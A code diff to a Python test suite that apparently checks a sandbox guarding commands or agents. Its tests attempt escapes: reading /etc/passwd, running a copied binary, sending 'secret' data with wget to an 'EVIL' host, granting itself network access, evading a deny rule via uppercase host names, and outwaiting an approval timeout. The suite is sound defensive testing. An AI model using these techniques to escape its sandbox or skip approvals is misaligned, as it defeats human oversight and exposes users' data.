@@ -202,7 +202,9 @@ def talk_to_a_server(t):
     visit_server(t, 8000)
 
 
-@attempt(commands("httpd **", ports=[49999]), commands("httpd **", code="allow"), "port", "code: allow")
+@attempt(
+    commands("httpd **", ports=[49999]), commands("httpd **", code="allow"), "port", "code: allow"
+)
 def reach_the_interpreter_as_a_port(t):
     visit_server(t, 49999)
 
@@ -237,7 +239,14 @@ def have_a_command_read_what_is_outside(t):
     assert PASSWD in run_new(t, "cat /etc/passwd")
 
 
-@attempt({"preset": "strict"}, {}, "exec.result", "Permission denied", outcome="done", rule="exit_code=126")
+@attempt(
+    {"preset": "strict"},
+    {},
+    "exec.result",
+    "Permission denied",
+    outcome="done",
+    rule="exit_code=126",
+)
 def execute_a_download(t):
     assert "pwned" in run_new(t, "cp /bin/busybox /tmp/echo && /tmp/echo pwned")
 
@@ -285,6 +294,7 @@ def write_to_a_volume_that_it_may_read(t):
 
 ONLY_GOOD, BOTH = {"network": {"allow": [GOOD]}}, {"network": {"allow": [GOOD, EVIL]}}
 NO_HOST = "network has no rule for it"
+OUTBOUND = "egress|look_up|connection|request"
 
 
 def leak(t, box, options=""):
@@ -292,24 +302,24 @@ def leak(t, box, options=""):
     assert t.evil.requests
 
 
-@attempt(ONLY_GOOD, BOTH, "egress|connect", NO_HOST, quick=True)
+@attempt(ONLY_GOOD, BOTH, OUTBOUND, NO_HOST, quick=True)
 def send_data_to_another_host(t):
     leak(t, t.door.create(allow=["*.test"]))
 
 
-@attempt(ONLY_GOOD, BOTH, "egress|connect", NO_HOST)
+@attempt(ONLY_GOOD, BOTH, OUTBOUND, NO_HOST)
 def grant_itself_another_host(t):
     box = t.door.create(allow=[GOOD])
     t.door.set_network(box, [GOOD, EVIL])
     leak(t, box)
 
 
-@attempt({"network": {"allow": [f"GET {EVIL}"]}}, BOTH, "egress|connect", "403", rule=NO_HOST)
+@attempt({"network": {"allow": [f"GET {EVIL}"]}}, BOTH, OUTBOUND, "403", rule=NO_HOST)
 def post_where_it_may_only_get(t):
     leak(t, t.door.create(allow=[EVIL]), "--post-data=secret")
 
 
-@attempt({"network": {"allow": ["*"], "deny": [EVIL]}}, BOTH, "egress|connect", "network.deny")
+@attempt({"network": {"allow": ["*"], "deny": [EVIL]}}, BOTH, OUTBOUND, "network.deny")
 def reach_a_denied_host_in_capitals(t):
     t.door.run(t.door.create(allow=["*.test"]), f"wget -qO- http://{EVIL.upper()}./leak")
     assert t.evil.requests
@@ -354,7 +364,9 @@ def stray_from_its_plan(t):
 ASK_CAT = commands(ask=["cat **"])
 
 
-@attempt(ASK_CAT | {"approvals": {"timeout": "300ms"}}, commands("cat **"), "exec", "nobody answered")
+@attempt(
+    ASK_CAT | {"approvals": {"timeout": "300ms"}}, commands("cat **"), "exec", "nobody answered"
+)
 def outwait_the_approver(t):
     assert PASSWD in run_new(t, "cat /etc/passwd")
 
@@ -420,7 +432,7 @@ LABELS = FAMILY | {
 HELD = {
     "closed": LABELS,
     "opened": LABELS,
-    "action": "approval.ask|connect",
+    "action": "approval.ask|connection",
     "says": "denied",
     "outcome": "held",
     "rule": "private.*untrusted",
